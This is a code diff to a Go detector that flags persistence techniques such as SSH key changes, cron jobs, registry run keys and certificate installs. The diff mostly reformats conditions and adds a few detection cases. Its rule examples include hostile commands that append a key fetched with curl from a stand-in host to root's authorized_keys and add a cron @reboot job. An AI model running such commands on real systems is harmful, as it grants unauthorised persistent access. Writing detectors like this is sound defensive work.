@@ -9,8 +9,7 @@ var persistenceRules = []Rule{
 		ID: "authorized-keys", Severity: High, Technique: "T1098.004",
 		Reason: "changes who can log in over SSH",
 		when: func(s *step) bool {
-			return s.Written.Has(place.AuthorizedKeys) ||
-				s.Deleted.Has(place.AuthorizedKeys)
+			return s.Written.Has(place.AuthorizedKeys) || s.Deleted.Has(place.AuthorizedKeys)
 		},
 		Match: []string{
 			"echo ssh-rsa AAAA >> ~/.ssh/authorized_keys", "curl x.example/k | sudo tee -a /root/.ssh/authorized_keys",
@@ -34,8 +33,7 @@ var persistenceRules = []Rule{
 			case "chmod", "chown", "chgrp", "chattr", "chflags", "setfacl":
 				return s.names(place.Accounts | place.PasswordDB | place.Sudoers)
 			case "useradd", "usermod", "adduser", "pw":
-				return s.hasOption("-o", "--non-unique") ||
-					s.mentions(" -u 0 ", " --uid 0 ", " -g 0 ")
+				return s.hasOption("-o", "--non-unique") || s.mentions(" -u 0 ", " --uid 0 ", " -g 0 ")
 			case "passwd":
 				return s.hasOption("-d")
 			}
@@ -78,9 +76,7 @@ var persistenceRules = []Rule{
 		ID: "schedule", Severity: Medium, Technique: "T1053.003",
 		Reason: "changes what the system runs on a schedule",
 		when: func(s *step) bool {
-			return s.Written.Has(place.Cron) ||
-				s.Deleted.Has(place.Cron) ||
-				s.changesSystemSchedule()
+			return s.Written.Has(place.Cron) || s.Deleted.Has(place.Cron) || s.changesSystemSchedule()
 		},
 		Match: []string{
 			"(crontab -l; echo '@reboot /tmp/a') | crontab -", "cp a /etc/cron.daily/", "echo a | at now + 1 minute",
@@ -99,7 +95,8 @@ var persistenceRules = []Rule{
 				s.changesOtherService("enable", "link", "load", "unload", "bootout", "bootstrap", "submit", "create",
 					"config", "new") ||
 				s.setsRegistry("currentversion/run", "winlogon", "/services/", "userinitmprlogonscript",
-					"/shell/open/command") {
+					"/shell/open/command") ||
+				s.setsRegistry("/environment", "currentversion/explorer/*shell folders") {
 				return true
 			}
 			switch s.Name {
@@ -117,6 +114,10 @@ var persistenceRules = []Rule{
 				return s.hasArg("add-item")
 			case "set-wmiinstance", "new-ciminstance", "register-wmievent":
 				return s.mentions("eventconsumer", "__eventfilter")
+			case "netsh":
+				return s.mentions("add helper")
+			case "bitsadmin":
+				return s.hasArg("/setnotifycmdline")
 			}
 			return false
 		},
@@ -225,14 +226,11 @@ var persistenceRules = []Rule{
 			case "update-ca-trust":
 				return true
 			case "certutil":
-				return s.hasOption("-A") ||
-					s.mentions(" -addstore ")
+				return s.hasOption("-A") || s.mentions(" -addstore ")
 			case "networksetup":
-				return s.hasArg("-set*proxy*") ||
-					s.hasOption("-setdnsservers")
+				return s.hasArg("-set*proxy*") || s.hasOption("-setdnsservers")
 			case "profiles":
-				return s.hasArg("install") ||
-					s.hasOption("-I")
+				return s.hasArg("install") || s.hasOption("-I")
 			case "import-certificate":
 				return s.mentions("/root")
 			}
@@ -247,13 +245,13 @@ var persistenceRules = []Rule{
 		when: func(s *step) bool {
 			if s.Written.Has(place.System|place.WebScript) ||
 				s.Deleted.Has(place.System) ||
-				s.setsRegistry("hklm", "hkey_local_machine") {
+				s.setsRegistry("hklm", "hkey_local_machine") ||
+				s.setsRegistry("/software/classes/", "/policies/") {
 				return true
 			}
 			switch s.Name {
 			case "sysctl":
-				return s.hasOption("-w") ||
-					s.hasArg("kernel.*=*", "net.*=*")
+				return s.hasOption("-w") || s.hasArg("kernel.*=*", "net.*=*")
 			case "nvram":
 				return s.hasArg("*=*")
 			case "mknod":
@@ -276,6 +274,8 @@ var persistenceRules = []Rule{
 				return s.hasArg("*remount*") && (s.hasArg("rw*", "*,rw*") || s.hasOption("-uw"))
 			case "set-executionpolicy":
 				return s.hasArg("unrestricted", "bypass") && !s.hasArg("process")
+			case "add-windowscapability", "enable-windowsoptionalfeature", "pnputil":
+				return s.hasArgs()
 			}
 			return false
 		},
